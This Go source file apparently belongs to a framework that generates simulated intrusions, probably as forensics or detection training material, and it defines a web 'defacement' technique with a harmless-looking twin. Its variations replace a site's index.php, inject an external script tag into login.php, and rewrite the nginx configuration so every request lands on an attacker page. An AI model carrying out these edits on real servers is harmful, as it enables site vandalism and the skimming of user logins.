package technique

import (
	"github.com/postmortem/postmortem/internal/proving/stage"
	"github.com/postmortem/postmortem/worldgen/internal/draw"
)

var defacement = &Technique{
	Name: "defacement", Stage: stage.Impact, ID: "T1491.002", Needs: OnWeb,
	Twin: "A maintenance page; a hot fix",
	Variations: []Variation{
		{Is: "the front page, replaced", Needs: Service, Touches: "index.php", Do: func(a *Act) {
			page := a.Host.AppFolder + "/index.php"
			a.change(page, a.edit(page, ""), notice(a), "<h1>")
		}},
		{Is: "an outside script added to a page", Needs: Root, Touches: "login.php", Do: func(a *Act) {
			a.extend(a.Host.AppFolder+"/login.php", 0o644, `?><script src="`+a.url()+`.js"></script>`+"\n")
		}},
		{Is: "every request sent to a new page", Needs: Root, Touches: "nginx", Do: func(a *Act) {
			page := a.name() + ".html"
			a.write(a.Host.AppFolder+"/"+page, 0o644, notice(a))
			a.replace("/etc/nginx/conf.d/"+a.Host.App+".conf", "  location", "  rewrite ^ /"+page+" break;\n  location")
			a.run("systemctl reload nginx")
		}},
	},
}

func notice(a *Act) string {
	return "<html><body><h1>" + a.either("This site is ours now", "This site is being updated") + "</h1><p>" + a.Token(draw.Hex, a.Between(8, 40)) + "</p></body></html>\n"
}
